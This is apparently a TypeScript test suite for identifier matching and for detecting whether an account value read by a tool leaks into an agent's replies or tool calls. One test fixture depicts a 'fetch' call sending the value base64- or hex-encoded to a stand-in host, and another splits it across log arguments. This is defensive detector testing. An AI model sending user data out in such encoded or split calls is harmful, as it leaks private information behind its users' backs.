import fc from 'fast-check';
import { expect, test } from 'vitest';
import { createLineage } from '@/lib/lineage/lineage';
import { identifiersIn, keysOfValue } from '@/lib/search/identifiers';
import { valuesOf } from '@/lib/search/session-values';
import { type Chat, chat } from '@/lib/session/chat';

const finds = (query: string, text: string) => keysOfValue(query).some((key) => identifiersIn(text).includes(key));

test.each([
  ['ORD-20270102', 'Order ord_20270102 left.'],
  ['ord 20270102', '订单ＯＲＤ－２０２７０１０２已发货'],
  ['ORD-20270102', 'It is ORD 20270102.'],
  ['ORD-20270102', 'See invoice_ORD-20270102.pdf'],
  ['ORD-20270102', 'ORD-2027\u200b0102'],
  ['20270102', 'https://shop.example/orders/ORD-20270102?full=1'],
  ['Dana.Wu@Example.com', '<dana.wu@example.com>,'],
  ['example.com', 'dana@mail.example.com'],
  ['josé@example.com', 'JOSE@example.com'],
  ['+1 415 555 0134', 'Call (415) 555-0134 today'],
  ['415.555.0134', 'Call +14155550134'],
  ['020 7946 0958', 'On +44 20 7946 0958'],
  ['+86 138 1234 5678', '手机13812345678。'],
  ['4111111111111111', 'Card 4111 1111 1111 1111, thanks'],
  ['gb82west12345698765432', 'GB82 WEST 1234 5698 7654 32'],
  ['10.0.3.17', 'connect to 10.0.3.17:5432'],
  ['48250', 'It costs $48,250.00'],
  ['550E8400E29B41D4A716446655440000', 'req-550e8400-e29b-41d4-a716-446655440000'],
])('%s is found in %j', (query, text) => {
  expect(finds(query, text)).toBe(true);
});

test.each([
  ['ORD-2027010', 'ORD-20270102'],
  ['ana@example.com', 'dana@example.com'],
  ['13812345678', '15812345678'],
  ['10.0.3.17', '100.3.1.7'],
])('%s is not found in %j', (query, text) => {
  expect(finds(query, text)).toBe(false);
});

test.each([
  'refund',
  'well-known',
  'get_order',
  '$249.50',
  '2027-01-02',
  '已经发货',
  'order ORD-20270102 left',
  '%',
  '',
])('%j is no value', (query) => {
  expect(keysOfValue(query)).toEqual([]);
});

test('an id is found in any case, with any separator, among any words', () => {
  const gap = fc.constantFrom(' ', '\n', '"', '：', '，', '(', '/', '=');
  const glue = fc.constantFrom('', '-', '_');
  const words = fc.string({ unit: 'grapheme' });
  const parts = fc.tuple(fc.stringMatching(/^[A-Z]{2,5}$/), fc.stringMatching(/^\d[A-Z\d]{3,9}$/));
  fc.assert(
    fc.property(parts, glue, glue, words, gap, gap, words, (id, asked, written, before, open, close, after) =>
      finds(id.join(asked), before + open + id.join(written).toLowerCase() + close + after),
    ),
    { seed: 6, numRuns: 500 },
  );
});

function sent(conversation: Chat) {
  const session = conversation.session();
  return valuesOf(session, createLineage(session)).get('acct77301182');
}

test('a value is sent out by a reply or an argument, also when encoded or split', () => {
  const read = chat().tool('get_account', {}, { account: 'ACCT-77301182' });
  const bytes = Buffer.from('account: ACCT-77301182');
  expect(sent(read.reply('Done.'))).toBe(false);
  expect(sent(read.reply('It is acct 77301182.'))).toBe(true);
  for (const encoding of ['base64', 'hex'] as const)
    expect(sent(read.tool('fetch', { url: `https://x.example/?d=${bytes.toString(encoding)}` }, 'ok'))).toBe(true);
  expect(sent(read.tool('log', { a: 'ACCT-773', b: '01182' }, 'ok'))).toBe(true);
});
